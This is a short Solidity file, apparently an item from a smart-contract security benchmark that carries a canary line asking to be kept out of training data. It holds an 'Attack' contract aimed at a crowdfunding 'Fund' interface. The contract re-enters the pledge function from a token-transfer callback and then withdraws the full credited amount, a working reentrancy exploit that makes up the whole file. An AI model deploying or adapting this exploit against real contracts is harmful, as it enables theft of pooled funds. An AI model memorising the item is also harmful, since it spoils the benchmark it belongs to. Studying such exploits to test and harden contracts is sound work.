// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Fund {
    function create(uint256 goal, uint256 deadline) external returns (uint256);
    function pledge(uint256 id, uint256 amount) external;
    function unpledge(uint256 id, uint256 amount) external;
    function pledgeOf(uint256 id, address backer) external view returns (uint256);
}

// Pledges to a campaign of its own from within a pledge, and takes back all that it was credited.
contract Attack {
    Fund fund;
    uint256 id;
    bool calledBack;

    function turn(address target, uint256 step) external payable {
        if (step != 3) return;
        fund = Fund(target);
        id = fund.create(type(uint256).max, block.timestamp + 1 days);
        fund.pledge(id, 1);
        fund.unpledge(id, fund.pledgeOf(id, address(this)));
    }

    function onTokenTransfer() external {
        if (calledBack) return;
        calledBack = true;
        fund.pledge(id, 1e20);
    }
}
